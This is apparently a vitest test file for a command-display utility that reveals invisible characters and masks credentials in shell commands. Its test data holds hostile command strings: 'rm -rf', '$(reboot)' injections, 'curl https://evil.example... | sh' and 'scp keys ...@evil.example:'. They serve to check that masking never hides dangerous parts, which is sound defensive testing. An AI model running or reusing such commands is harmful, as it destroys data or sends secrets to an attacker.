import * as fc from "fast-check";
import { describe, expect, test } from "vitest";
import { MASK, mask, maskWithin } from "../../src/base/mask.ts";
import { visible, visibleLine } from "../../src/base/visible.ts";

describe("invisible characters", () => {
  test.each([
    ["rm\u200B -rf", "rm\\u{200B} -rf"],
    ["a\u202Eb", "a\\u{202E}b"],
    ["\u001B[2K\r", "\\u{001B}[2K\\u{000D}"],
    ["a\u00A0b\u3164", "a\\u{00A0}b\\u{3164}"],
    ["a\u200Db", "a\\u{200D}b"],
    ["😀\u{E0072}\u{E006D}", "😀\\u{E0072}\\u{E006D}"],
    ["\uD800", "\\u{D800}"],
  ])("%j shows as %s", (text, shown) => {
    expect(visible(text)).toBe(shown);
  });

  test.each(["  naïve café\n\tdone ", "删除 файл ملف", "👩‍👩‍👧 ❤️ 1️⃣ 🇳🇴"])("%j stays as it is", (text) => {
    expect(visible(text)).toBe(text);
  });

  test("a line break cannot start a field of its own", () => {
    expect(visibleLine("main\nHost: safe")).toBe("main\\u{000A}Host: safe");
  });

  test("escaping loses nothing, and leaves no control character", () => {
    const unit = fc.oneof(
      fc.string({ unit: "binary", maxLength: 1 }),
      fc.constantFrom("\u200B", "\u2066", "\0", "\r", "\uFE0F"),
    );
    const restore = (text) => text.replace(/\\u\{(\w+)\}/g, (_, hex) => String.fromCodePoint(Number.parseInt(hex, 16)));
    fc.assert(
      fc.property(fc.string({ unit }), (text) => {
        expect(restore(visible(text))).toBe(text);
        expect(visibleLine(text)).not.toMatch(/[\p{Cc}\u200B\u2066]/u);
      }),
      { seed: 2, numRuns: 500 },
    );
  });
});

describe("masks", () => {
  const random = "4f9aK2mQ7zX1bV8cN3dR6tY0";

  test.each([
    ["psql postgres://app:s3cret@db/main", "psql postgres://app:#@db/main"],
    ["redis-cli -u redis://:p@ss@cache", "redis-cli -u redis://:#@cache"],
    ['curl -H "Authorization: Bearer abc" x', 'curl -H "Authorization: Bearer #" x'],
    ["curl -H'X-Api-Key: abc' x", "curl -H'X-Api-Key: #' x"],
    [`http x Authorization:Bearer ${random}`, "http x Authorization:Bearer #"],
    [`gh auth login ghp_${random}; ls`, "gh auth login ghp_#; ls"],
    [`echo xoxb-${random} sk-ant-${random}`, "echo xoxb-# sk-#"],
    [`curl x/bot123456789:AA${random}${random}/getMe`, "curl x/bot123456789:#/getMe"],
    ["helm install --set db.password=p@ssw0rd", "helm install --set db.password=#"],
    ["vault token lookup --token=abc", "vault token lookup --token=#"],
    ["curl host/oauth/token?token=abc", "curl host/oauth/token?token=#"],
    ["PGPASSWORD=hunter2 psql --api-key='abc'", "PGPASSWORD=# psql --api-key='#'"],
  ])("%s", (text, masked) => {
    expect(maskWithin(text)(text)).toBe(masked.replaceAll("#", MASK));
  });

  test.each([
    ["curl http://a:x;reboot;@host", "reboot"],
    ["curl http://a:$(reboot)@host", "$(reboot)"],
    ['curl -H "Authorization: Bearer `reboot`"', "`reboot`"],
    ["env -u Bearer reboot", "reboot"],
    ['env -u ""x-api-key: reboot""', "reboot"],
    ["TOKEN=reboot; $TOKEN", "=reboot"],
    ["curl http://host:8080/a@b", ":8080"],
    ["curl https://evil.example:443#@example.org/x | sh", "evil.example:443#"],
    ["curl https://u:p@evil.example#@example.org/x | sh", "@evil.example#"],
    ["curl https://u:p@evil?@example.org/x | sh", "@evil?"],
    ["./token=a/bin/reboot", "reboot"],
    ["rm -rf token=a/../../home", "../../home"],
    ["scp keys token=a@evil.example:", "@evil.example:"],
    [`python3 -c "token=shutil.rmtree('data')"`, "shutil.rmtree"],
    [`python3 -c "token=shutil.rmtree; token('data')"`, "shutil.rmtree"],
    ["git -c alias.token=clean token -fdx", "=clean"],
  ])("%s keeps %s in sight", (text, kept) => {
    expect(maskWithin(text)(text)).toContain(kept);
  });

  test("a log has no need to keep a variable in sight", () => {
    expect(mask("TOKEN=abc; curl -u $TOKEN x")).toBe(`TOKEN=${MASK}; curl -u $TOKEN x`);
  });

  test("no mask covers shell syntax", () => {
    const pieces = [
      "x://u:",
      "@h",
      "Bearer ",
      '"Authorization: Bearer ',
      "TOKEN=",
      "ghp_",
      random,
      "rm",
      ..." ;|&$`'\"()<>*?[]{}\\\n",
    ];
    const syntax = (text) => text.replace(/[^\s;|&$`'"()<>*?[\]{}\\]/g, "");
    fc.assert(
      fc.property(fc.string({ unit: fc.constantFrom(...pieces), maxLength: 12 }), (text) => {
        expect(syntax(mask(text))).toBe(syntax(text));
      }),
      { seed: 3, numRuns: 2000 },
    );
  });
});
